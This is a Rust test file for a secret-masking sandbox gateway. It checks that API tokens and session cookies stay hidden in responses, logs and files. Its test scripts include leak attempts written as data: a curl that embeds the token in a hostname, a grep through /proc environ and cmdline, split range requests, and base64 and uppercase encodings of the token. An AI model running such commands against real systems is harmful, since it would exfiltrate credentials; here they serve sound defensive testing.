use std::io::Write;
use std::process::Command;

use serde_json::json;
use strongroom_protocol::Digest;
use strongroom_test_support::api::{Response, Seen, mebibyte, respond};
use strongroom_test_support::contains;

use super::{LAB, TOKEN, denials, run, sh};

const SESSION: &str = "live-session-5d1f08c3";

fn stored_file() -> Vec<u8> {
    let mut encoder = flate2::write::GzEncoder::new(Vec::new(), Default::default());
    encoder.write_all(&mebibyte()[..99_999]).unwrap();
    encoder.finish().unwrap()
}

pub(super) fn answer(request: &Seen) -> Option<Response> {
    Some(match request.path() {
        "/login" => respond(200, &[("set-cookie", &format!("JSESSIONID={SESSION}; HttpOnly"))], SESSION),
        "/stored.gz" => respond(200, &[("content-encoding", "gzip")], stored_file()),
        "/config" => {
            let config = format!("{} key={TOKEN} {}", ".".repeat(95), ".".repeat(200));
            let range = request.header("range");
            let Some((first, last)) = range.strip_prefix("bytes=").and_then(|range| range.split_once('-')) else {
                return Some(respond(200, &[], config));
            };
            let (first, last) = (first.parse().unwrap(), last.parse::<usize>().unwrap().min(config.len() - 1));
            let content_range = format!("bytes {first}-{last}/{}", config.len());
            respond(206, &[("content-range", &content_range)], config[first..=last].to_owned())
        }
        _ => return None,
    })
}

/// What a tool prints is scrubbed too, so it shows what it was given in a form that hides nothing.
#[track_caller]
fn as_the_tool_sees(script: &str) -> String {
    let reversed = sh(&format!("({script}) | python3 -c 'import sys; print(sys.stdin.buffer.read()[::-1].hex())'"));
    String::from_utf8_lossy(&Vec::from_iter(hex::decode(reversed.trim()).unwrap().into_iter().rev())).into()
}

#[test]
fn an_echoed_credential_is_masked_in_headers_chunks_and_compressed_bodies() {
    let masked = format!("Bearer {}", "*".repeat(TOKEN.len()));
    let seen = as_the_tool_sees(
        "for path in echo drip gzip; do curl -sS -w ' %header{x-echo}\n' https://api.test/$path; done",
    );
    assert_eq!(seen, format!("{masked} {masked}\n{masked} \n{masked} \n"));
    let basic = as_the_tool_sees("curl -sS https://basic.test/echo");
    assert!(basic.starts_with("Basic YWRhO") && basic.matches('*').count() > TOKEN.len(), "{basic}");
}

#[test]
fn the_caller_is_told_of_each_mask_and_of_none_that_was_not_made() {
    assert_eq!(run("sh", "curl -sS https://api.test/echo").json()["masked"], json!({ "token": 2 }));
    assert_eq!(run("revealing", r#"echo "$API_TOKEN""#).json()["masked"], json!({ "token": 1 }));
    assert!(!run("sh", "curl -sS https://api.test/").stderr.contains("mask"));
}

#[test]
fn ranges_do_not_give_a_secret_in_pieces() {
    let pieces = as_the_tool_sees("for range in 96-109 110-120; do curl -sS -r $range https://api.test/config; done");
    assert_eq!(pieces, format!("key={} ", "*".repeat(TOKEN.len())));
    assert!(!as_the_tool_sees("curl -sS -r 96-109,110-120 https://api.test/config").contains(&TOKEN[..8]));
}

#[test]
fn a_stored_compressed_file_arrives_byte_for_byte() {
    let digest = sh("curl -sS https://api.test/stored.gz | sha256sum");
    assert_eq!(digest[..64], hex::encode(Digest::of(&stored_file()).0));
}

#[test]
fn a_session_cookie_works_and_stays_in_the_gateway() {
    let seen =
        as_the_tool_sees("curl -sSi -c jar https://basic.test/login; curl -sS -b jar https://basic.test/in; cat jar");
    assert!(seen.contains("JSESSIONID=strongroom-cookie-") && !seen.contains(SESSION), "{seen}");
    assert_eq!(
        LAB.api.seen("/in").iter().find(|seen| seen.target == "/in").unwrap().header("cookie"),
        format!("JSESSIONID={SESSION}")
    );

    let stand_in = seen.split_whitespace().find(|word| word.starts_with("JSESSIONID=")).unwrap().trim_end_matches(';');
    sh(&format!("curl -sS -b {stand_in} https://basic.test/another-sandbox"));
    assert_eq!(LAB.api.seen("/another-sandbox")[0].header("cookie"), stand_in);
    assert!(as_the_tool_sees("curl -sSi https://open.test/login").contains(&format!("JSESSIONID={SESSION}")));
}

#[test]
fn a_response_that_cannot_be_scrubbed_is_withheld() {
    let ran = run("sh", "curl -s https://api.test/brotli");
    assert_eq!(denials(&ran), ["response_encoding"]);
    assert!(!ran.output().contains("Bearer"));
}

#[test]
fn text_that_only_looks_like_a_secret_passes() {
    let text = "ghp_0123456789abcdefghijklmnopqrstuvwxyzAB AKIAIOSFODNN7EXAMPLE tok-4f9a1c7e2b8d6036";
    assert_eq!(sh(&format!("curl -sS -d '{text}' https://api.test/body")), text);
}

#[test]
fn the_secret_is_nowhere_in_the_sandbox() {
    // Prints each place that holds it. The pattern has a gap, so that the script itself does not.
    let pattern = format!("{}.{}", &TOKEN[..8], &TOKEN[9..]);
    let search =
        format!("grep -rlas '{pattern}' /etc /tmp /proc/[0-9]*/environ /proc/[0-9]*/cmdline /proc/self/net/; true");
    assert_eq!(sh(&format!("curl -sS -o response -D head https://api.test/echo; {search}")), "");
    assert!(run("revealing", &search).output().contains("/environ"), "the search can find it");
}

#[test]
fn a_revealed_secret_is_real_and_is_masked_in_results_and_errors() {
    let ran = run(
        "revealing",
        r#"echo "$API_TOKEN" | tr a-z A-Z; printf %s "$API_TOKEN" | tee /dev/stderr | base64; exit 1"#,
    );
    ran.failed(1, "exit_status");
    let output = ran.json()["output"].as_str().unwrap().to_owned();
    assert!(output.starts_with(&format!("{}\n****", TOKEN.to_uppercase())), "{output}");
    assert!(ran.stderr.contains(&"*".repeat(TOKEN.len())) && !ran.stderr.contains(TOKEN));
}

#[test]
fn the_secret_is_in_no_log_and_on_no_disk() {
    let ran = run("revealing", r#"curl -s "https://$API_TOKEN.test/"; echo "$API_TOKEN" >&2"#);
    assert_eq!(denials(&ran), ["host"]);
    sh("curl -sS https://api.test/echo");
    let audit = strongroom_test_support::wait_for("the denial in the audit log", || {
        Some(LAB.project.run(&["audit", "export"]).succeeded().stdout).filter(|log| log.contains("****.test"))
    });
    for text in [ran.stdout, ran.stderr, audit, LAB.stack.stderr()] {
        assert!(!contains(text.as_bytes(), TOKEN));
    }
    let cache = strongroom_local::user_cache("emulator").unwrap();
    let found = Command::new("grep").args(["-rlF", TOKEN]).arg(LAB.project.folder()).arg(cache).output().unwrap();
    assert_eq!(String::from_utf8_lossy(&found.stdout), "");
}
